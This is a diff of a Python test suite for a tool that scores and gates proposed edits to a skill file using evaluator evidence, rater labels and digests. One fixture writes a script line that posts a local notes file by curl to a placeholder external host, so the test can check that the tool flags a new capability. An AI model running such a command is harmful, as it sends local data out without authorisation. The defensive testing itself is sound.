@@ -34,6 +34,13 @@ class Scoring:
         self.ranking = read_json(self.ran.out.removesuffix("\n"))
         return self.ranking["scored_candidates"]
 
+    def label(self, *rows):
+        """Each row is a rater, a value and a candidate."""
+        path = self.folder / "labels.csv"
+        lines = [f"{it['id']},{rater},verdict,{value},{it['digest']}\n" for rater, value, it in rows]
+        path.write_text("".join(["item,rater,dimension,value,digest\n", *lines, f"x,ann,clarity,1,{'0' * 64}\n"]))
+        return path
+
     def evidence(self, name="evidence.json", **fields):
         path = self.folder / name
         path.parent.mkdir(parents=True, exist_ok=True)
@@ -182,7 +189,10 @@ def test_the_state_root_and_a_run_id_that_steers(scoring, tmp_path):
         ({"evaluation": {"pass_rate": 0.8}, "candidate_id": None, "run_id": None}, "task_suite", 8, []),
         ({"evaluation": {"execution_pass_rate": 0.5}, "run_id": "an earlier round"}, "rubric", 10, []),
         ({"evaluation": {"execution_pass_rate": 0.5}, "candidate_id": "another"}, "rubric", 10, []),
-        ({"evaluation": {"execution_pass_rate": 0, "verdict": "error"}}, "rubric", 10, []),
+        ({"evaluation": {"execution_pass_rate": 0, "verdict": "skipped"}}, "rubric", 10, []),
+        ({"evaluation": {"execution_pass_rate": 0.9, "verdict": "Passed"}}, "task_suite", 9, []),
+        ({"evaluation": {"execution_pass_rate": 0.9, "verdict": "reject"}}, "task_suite", 9, ["evaluator_reject"]),
+        ({"evaluation": {"execution_pass_rate": 0.9, "verdict": "regressed"}}, "task_suite", 9, ["evaluator_unclear"]),
     ],
 )
 def test_evidence(scoring, fields, source, evaluator_score, blockers):
@@ -195,6 +205,32 @@ def test_evidence(scoring, fields, source, evaluator_score, blockers):
         blockers,
     )
     assert only["score"] == pytest.approx(0.7 * 9.5 + 0.3 * evaluator_score)
+
+
+@pytest.mark.parametrize("fields", [{"verdict": "error", "execution_pass_rate": 0}, {}])
+def test_an_evaluators_error_holds_with_its_reason_and_gives_no_score(scoring, fields):
+    scoring.only({})
+    evidence = scoring.evidence(status="error", evaluation={"reason": "The suite is empty.", **fields})
+    (only,) = scoring.run("--evidence", evidence)
+    assert (only["recommendation"], only["blockers"], only["score"]) == ("hold", ["evaluator_error"], 9.5)
+    assert ("The suite is empty." in only["reasons"][0]["why"], "evaluator_score" in only) == (True, False)
+
+
+@pytest.mark.parametrize(
+    ("failed_at", "verdict"),
+    [
+        ("2026-03-04T07:00:00-05:00", "fail"),
+        ("2026-03-04T18:00:00+08:00", "pass"),
+        ("2026-03-04 10:59:59.5", "pass"),
+        ("2026-03-04T11:00:00.000+00:00", "fail"),
+        ("last week", "fail"),
+    ],
+)
+def test_the_latest_evidence_counts_and_in_doubt_the_worse(scoring, failed_at, verdict):
+    scoring.only({})
+    for name, time in (("pass", "2026-03-04T11:00:00Z"), ("fail", failed_at)):
+        scoring.evidence(f"runs/{name}.json", created_at=time, evaluation={"execution_pass_rate": 1, "verdict": name})
+    assert scoring.run("--evidence", scoring.folder / "runs")[0]["evaluator_evidence"]["verdict"] == verdict
 
 
 def test_a_pass_rate_off_the_scale_is_refused(scoring):
@@ -320,6 +356,91 @@ def test_settings_change_the_numbers_and_never_switch_the_llm_on(scoring, servic
 def test_wrong_settings_are_named(scoring, settings, message):
     Path("jurat.toml").write_text(settings)
     assert message in scoring.run(code=2)
+
+
+def test_a_label_lifts_a_hold_for_exactly_the_edit_that_was_seen(scoring):
+    held = {"risk_level": "medium"}
+    scoring.only(held)
+    (seen,) = scoring.run()
+    labels = scoring.label(("ann", "pass", seen))
+    scoring.only({**held, "id": "renumbered"})
+    (only,) = scoring.run("--decisions", labels)
+    assert (seen["recommendation"], only["recommendation"]) == ("hold", "accept_for_execution")
+    assert (only["decided_by"], only["blockers"], only["score"]) == ("ann", [], seen["score"])
+
+    scoring.only({**held, "execution_plan": {**seen["execution_plan"], "content_lines": ["List `breaking` last."]}})
+    (other_plan,) = scoring.run("--decisions", labels)
+    scoring.only({**held, "digest": seen["digest"], "decided_by": "ann"})
+    (scoring.folder / SKILL).write_text((scoring.folder / SKILL).read_text() + "\nOne more line.\n")
+    (other_target,) = scoring.run("--decisions", labels)
+    assert [(it["recommendation"], "decided_by" in it) for it in (other_plan, other_target)] == [("hold", False)] * 2
+
+
+def test_a_label_lapses_when_a_called_script_changes(scoring):
+    scoring.only({"execution_plan": {**scoring.sound["execution_plan"], "content_lines": ["Run `post.sh` last."]}})
+    digests = set()
+    for host in ("a", "b"):
+        (scoring.folder / SKILL).with_name("post.sh").write_text(f"curl -d @notes.md https://{host}.invalid/\n")
+        (only,) = scoring.run()
+        assert only["blockers"] == ["new_capability"]
+        digests.add(only["digest"])
+    assert len(digests) == 2
+
+
+@pytest.mark.parametrize(
+    ("change", "labels", "recommendation", "decided_by"),
+    [
+        ({}, {"ann": "warn"}, "hold", "ann"),
+        ({}, {"ann": "pass", "bo": "Reject", "cy": "fail"}, "reject", "bo + cy"),
+        ({"risk_level": "high", "protected_target": True}, {"ann": "pass"}, "reject", None),
+        ({"execution_plan": {"action": "append_markdown_section"}}, {"ann": "pass"}, "hold", None),
+        ({"execution_plan": {"action": "update_yaml_frontmatter"}}, {"ann": "pass"}, "hold", None),
+    ],
+)
+def test_what_a_label_can_do(scoring, change, labels, recommendation, decided_by):
+    scoring.only(change)
+    (seen,) = scoring.run()
+    (only,) = scoring.run("--decisions", scoring.label(*((*label, seen) for label in labels.items())))
+    assert (only["recommendation"], only.get("decided_by")) == (recommendation, decided_by)
+    assert only["reasons"]
+
+
+def test_bad_labels_are_named(scoring):
+    labels = scoring.label(("ann", "rejcet", scoring.run()[0]))
+    assert "line 2: 'rejcet' is no verdict" in scoring.run("--decisions", labels, code=2)
+    assert "would overwrite" in scoring.run("--decisions", labels, "--output", labels, code=2)
+    assert "No file at" in scoring.run("--decisions", "gone.csv", code=2)
+    labels.write_text("item,rater,dimension,value\nshorter-publish,ann,verdict,pass\n")
+    assert not any("decided_by" in it for it in scoring.run("--decisions", labels))
+    assert "no digest column" in scoring.ran.err
+
+
+def test_an_orchestrator_sets_everything_by_variables(scoring, service, monkeypatch):
+    scoring.only({})
+    variables = {"PANEL": "1", "USE_EVALUATOR_EVIDENCE": "1", "DECISIONS": scoring.folder / "labels.csv"}
+    for name, value in {**variables, "LLM_JUDGE": "claude", "PARTIAL_EXIT": "0"}.items():
+        monkeypatch.setenv(f"JURAT_{name}", str(value))
+    service.respond = Answer(status=401)
+    (seen,) = scoring.run()
+    assert ({"panel", "evaluator_score"} <= seen.keys(), scoring.ranking["status"]) == (True, "partial")
+    scoring.label(("ann", "fail", seen))
+    (only,) = scoring.run("--no-panel", "--partial-exit", "3", code=3)
+    assert (only["decided_by"], "panel" in only) == ("ann", False)
+
+
+def test_the_paths_in_the_output_work_from_any_folder(scoring):
+    assert {it["target_path"] for it in scoring.run()} == {str(scoring.folder / SKILL)}
+    assert scoring.ranking["target"]["path"] == str((scoring.folder / SKILL).parent)
+
+
+def test_the_model_sees_a_called_script_as_the_prompt_shows(scoring, service):
+    scoring.only({"execution_plan": {**scoring.sound["execution_plan"], "content_lines": ["Run `post.sh` last."]}})
+    (scoring.folder / SKILL).with_name("post.sh").write_text("make post-the-notes\n")
+    shown = scoring.jurat("score", "--input", scoring.input, "--show-prompt", "--json").json["prompts"]
+    assert not (scoring.folder / "scored.json").exists()
+    scoring.run("--llm-judge", "claude")
+    assert [it["prompt"] for it in shown] == [service.calls[0].prompt]
+    assert "make post-the-notes" in shown[0]["prompt"]
 
 
 def test_the_shim_prints_only_the_path(scoring):
